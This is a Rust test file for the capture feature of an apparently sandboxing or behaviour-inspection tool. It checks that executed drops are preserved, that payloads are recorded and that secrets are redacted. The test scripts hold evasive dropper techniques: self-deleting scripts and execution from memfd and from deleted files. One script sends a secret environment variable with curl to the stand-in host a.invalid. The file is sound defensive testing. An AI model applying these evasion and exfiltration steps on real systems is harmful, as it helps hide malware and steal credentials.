//! `--capture`.

use std::fs;
use std::os::unix::fs::PermissionsExt;

use sha2::{Digest, Sha256};

use super::{items, lines, report_of};
use crate::support::{Host, Scratch};

fn name_of(bytes: impl AsRef<[u8]>) -> String {
    Sha256::digest(bytes).iter().map(|byte| format!("{byte:02x}")).collect()
}

#[test]
fn what_was_written_and_then_run_is_kept_as_it_was_and_is_not_executable() {
    let script = r#"
        printf '#!/bin/sh\n: >$0\n' >wipes; chmod +x wipes; ./wipes
        echo 'import os; os.remove(__file__)' >removes.py; python3 -B removes.py
        echo never run >data; cat data
        python3 -c '
import os
memory = os.memfd_create("hidden")
os.write(memory, open("/usr/bin/true", "rb").read() + b"memfd")
if not os.fork(): os.execve(memory, ["x"], {})
os.wait()
with open("deleted", "wb") as file: file.write(open("/usr/bin/true", "rb").read() + b"deleted")
os.chmod("deleted", 0o700); deleted = os.open("deleted", os.O_RDONLY); os.remove("deleted")
os.execve(deleted, ["y"], {})'"#;
    let program = |end: &str| [fs::read("/usr/bin/true").unwrap(), end.into()].concat();
    let expected = [
        b"#!/bin/sh\n: >$0\n".into(),
        b"import os; os.remove(__file__)\n".into(),
        program("memfd"),
        program("deleted"),
    ];
    for host in Host::all() {
        let scratch = Scratch::new();
        let report = report_of(scratch.inspect(&[], script).on(host));
        assert_eq!(
            lines(&scratch.events_of("capture"), &["sha256"]),
            expected.each_ref().map(name_of),
            "on {host:?}"
        );
        assert_eq!(fs::read_dir(scratch.join("captures")).unwrap().count(), expected.len());
        for bytes in &expected {
            let path = scratch.join("captures").join(name_of(bytes));
            assert!(
                fs::read(&path).unwrap() == *bytes
                    && path.metadata().unwrap().permissions().mode() & 0o7177 == 0
            );
        }
        let dropped = items(&report, "dropper");
        assert!(dropped.iter().all(|item| item["sha256"].is_string()), "{dropped:#?}");
        let names =
            ["high /memfd:hidden", "medium /work/deleted", "medium /work/removes.py", "medium /work/wipes"];
        assert_eq!(lines(dropped, &["severity", "name"]), names);
    }
}

#[test]
fn a_request_is_kept_whole_and_its_event_shows_only_a_start_with_no_secret() {
    let scratch = Scratch::new();
    let script = "(head -c 900 /dev/zero; for n in $(seq 99); do echo $KEY; done) | curl -s --data-binary @- http://a.invalid/";
    report_of(scratch.inspect(&["--secret=KEY"], script).env("KEY", "open-sesame"));
    let [payload] = &scratch.events_of("payload")[..] else { panic!("{}", scratch.read("audit")) };
    let kept = scratch.read(format!("captures/{}", payload["sha256"].as_str().unwrap()));
    assert!(
        kept.starts_with("POST / HTTP/1.1\r\n")
            && kept.matches("open-sesame").count() == 99
            && payload["size"] == kept.len()
    );
    assert!(payload["data"].as_str().unwrap().len() < 1100 && !scratch.read("audit").contains("open-"));
}

#[test]
fn the_cap_holds_and_what_does_not_fit_is_still_recorded() {
    let scratch = Scratch::new();
    let script = "for n in 1 2 3; do (echo exit $n; head -c 40k /dev/zero) >$n.sh; sh $n.sh || true; done
                  head -c 30M /dev/zero | curl -s --data-binary @- http://a.invalid/";
    report_of(scratch.inspect(&["--capture-max=100k"], script));
    let is_kept =
        |kind| Vec::from_iter(scratch.events_of(kind).iter().map(|event| event["sha256"].is_string()));
    assert_eq!((is_kept("capture"), is_kept("payload")), (vec![true, true, false], vec![false; 8]));
    assert_eq!(fs::read_dir(scratch.join("captures")).unwrap().count(), 2);
}

#[test]
fn the_guest_can_neither_forge_nor_read_the_captures() {
    let scratch = Scratch::new();
    scratch.run(["--rw=.", "--capture=captures"], ["true"]).output().exits(125).complains("could forge it");
    scratch.sh(["--ro=.", "--capture=captures"], "! test -e captures").output().success();
    scratch.run(["--capture-max=1M"], ["true"]).output().exits(125).complains("add --capture DIR");
}
